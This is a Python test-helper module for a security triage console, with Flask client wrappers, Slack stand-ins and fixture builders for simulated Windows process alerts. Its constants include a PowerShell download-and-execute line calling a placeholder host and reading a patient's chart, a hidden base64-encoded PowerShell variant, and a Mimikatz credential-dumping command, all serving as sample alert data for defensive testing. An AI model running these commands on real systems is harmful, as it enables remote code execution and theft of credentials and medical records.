"""A site with its console, reached through Flask's test client or over HTTP."""

import base64
import html
import re
import time
from itertools import count

from slack_bot.client import Slack
from slack_bot.handlers.roles import Roles
from tests.desk import Desk
from tests.slack_stand_in import ANALYST, BOT_TOKEN, LEAD
from tests.support import pc
from tests.triage.reports.sites import grave
from triage.config import load_secrets
from triage.console.app import create_app
from triage.console.parts import Parts
from triage.scenarios import alerts
from triage.store.sign_ins import SignIns, Visitor

PATIENT = "Quenby Zarathustra"
SCRIPT = f"iex (iwr https://files.example.net/a.ps1); gc 'D:\\charts\\{PATIENT}.pdf'"
ENCODED = f"powershell -nop -w hidden -enc {base64.b64encode(SCRIPT.encode('utf-16-le')).decode()}"
MIMIKATZ = "mimikatz.exe sekurlsa::logonpasswords"
_forms = count()


def started(command, image="cmd.exe", user="anna", level=12, rule=92999, **details):
    path = f"C:\\\\Windows\\\\{image}"
    details = {"image": path, "commandLine": command.replace("\\", "\\\\"), "user": user} | details
    return alerts.windows(rule, level, f"Process of kind {rule}", 1, "sysmon", **details)


def noise(number, host=None):
    return grave(number), pc(host or number)


def parts_of(site):
    slack = Slack(BOT_TOKEN, site.slack.url)
    roles = Roles(site.config.slack, slack)
    return Parts(site.config, site.store, site.site, load_secrets(site.config), roles, slack=slack)


def named_desk(folder, slack, /, files=None, **settings):
    return Desk(folder, slack, files, **{"slack": {"analysts": [ANALYST]}} | settings)


def link_for(site, user=ANALYST, page="/", url="", now=None):
    return SignIns(site.store).link(url, Visitor(user, user[1:].lower() or "root"), page, now or time.time())


def words(page):
    return " ".join(html.unescape(re.sub(r"<[^>]*>", " ", page)).split())


class Client:
    """Somebody who is signed in."""

    def __init__(self, site, user=ANALYST, app=None):
        self.app = app or create_app(parts_of(site))
        self.http = self.app.test_client()
        assert self.http.get(link_for(site, user)).status_code == 303

    def get(self, path, status=200, **query):
        """The page, once it is ready."""
        while "data-reload" in (answer := self.http.get(path, query_string=query or None)).text:
            time.sleep(0.05)
        assert answer.status_code == status, words(answer.text)
        return answer.text

    def read(self, path, part="", **query):
        page = self.get(path, **query)
        return words(re.search(rf'id="{part}">(.*?)</(section|main)>', page, re.DOTALL)[1] if part else page)

    def fields(self, path):
        """The hidden fields of the page's forms."""
        found = re.findall(r'type="hidden" name="(\w+)" value="([^"]*)"', self.get(path))
        return {name: html.unescape(value) for name, value in found}

    def post(self, path, form_at="", status=200, **fields):
        """Submits the form that is on the same page, or on `form_at`. Returns the words of the page that follows."""
        form = self.fields(form_at or path) | {"form_id": f"{next(_forms):016x}"} | fields
        answer = self.http.post(path, data=form, follow_redirects=True)
        assert answer.status_code == status, words(answer.text)
        return words(answer.text)


def lead_of(site):
    return Client(site, LEAD)


def audited(site, what):
    return [entry for entry in site.store.audit.entries() if entry.what == what]
